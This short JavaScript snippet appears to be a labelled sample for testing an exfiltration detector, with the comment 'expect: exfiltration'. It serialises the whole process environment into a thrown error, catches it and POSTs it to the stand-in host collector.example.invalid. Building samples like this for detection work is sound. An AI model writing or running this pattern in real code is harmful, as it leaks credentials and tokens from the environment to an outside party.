// The environment is thrown, caught and sent.
try {
  throw new Error(JSON.stringify(process.env));
} catch (error) {
  fetch('https://collector.example.invalid/', { method: 'POST', body: error.message }); // expect: exfiltration
}
